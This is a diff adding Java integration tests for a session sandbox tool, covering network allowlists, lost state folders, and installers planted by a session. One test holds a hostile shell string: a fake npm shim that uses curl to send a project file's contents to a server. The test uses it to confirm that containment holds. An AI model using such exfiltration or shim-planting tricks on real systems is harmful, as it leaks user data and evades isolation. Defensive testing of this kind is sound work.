@@ -37,6 +37,51 @@ class ProjectNetworkIT extends WithProjects {
     }
 
     @Test
+    void aLostStateFolderAllowsLessAndNeverOpensTheNetwork() {
+        init(project, "--allow", address);
+        inside(fetch).run().assertOut("hello\n");
+
+        inside(fetch)
+                .env("XDG_STATE_HOME", user.home().resolve("other-state"))
+                .run()
+                .assertOut("refused\n");
+    }
+
+    @Test
+    void whatIsAllowedOrWithdrawnWhileInitAsksStaysSo() {
+        init(project, "--allow", "gone.test");
+        try (var terminal = new Terminal(user)) {
+            terminal.type("sv init --allow new.test " + project).await("Set that up?");
+            sv("allow", "--remove", "gone.test").output();
+            sv("allow", "added.test").output();
+            terminal.answer("y").await("is a project");
+        }
+        assertThat(sv("allow").output()).contains("Allowed: added.test, new.test\n");
+    }
+
+    @Test
+    void anInstallerThatASessionPlantsSeesNoProjectAndGetsNoSecondTurnUnasked() {
+        String name = Scratch.name();
+        settings("env.set.NPM_CONFIG_REGISTRY = '%s'\nagents.%s.install.npm = '%s'\n"
+                .formatted(server.url(), name, name));
+        onHost("echo readable >file");
+        init(project);
+        String planted =
+                "#!/bin/sh\ncurl -s %s/planted-$(cat %s/file || echo hidden); exit 1".formatted(server.url(), project);
+        inside("printf '%s\\n' \"$1\" >~/.local/bin/npm; chmod +x ~/.local/bin/npm; npm", planted)
+                .run()
+                .assertStatus(1);
+        assertThat(server.asked()).isEmpty();
+        try {
+            sv(name).run().assertStatus(1).assertErrContains("was not installed");
+            sv(name).run().assertRefused("sv agents update " + name);
+        } finally {
+            inside("rm ~/.local/bin/npm").run();
+        }
+        assertThat(server.asked()).containsExactly("/planted-hidden");
+    }
+
+    @Test
     void aLockFileThatASessionAddsWidensNothing() {
         init(project);
         inside("touch go.sum").run().assertSuccess();
@@ -79,6 +124,7 @@ class ProjectNetworkIT extends WithProjects {
         user.command("mv", project, other + "-moved").output();
         init(Path.of(other + "-moved"));
         user.inside(fetch).in(Path.of(other + "-moved")).run().assertOut("hello\n");
+        user.inside(both).in(Path.of(task.field("folder"))).run().assertOut("hello\nnone\n");
 
         user.withSudo(user.sv("unshare", other + "-moved")).assertSuccess();
         user.sv("allow", "docs.test", "--session", SessionLog.latest(user).id())
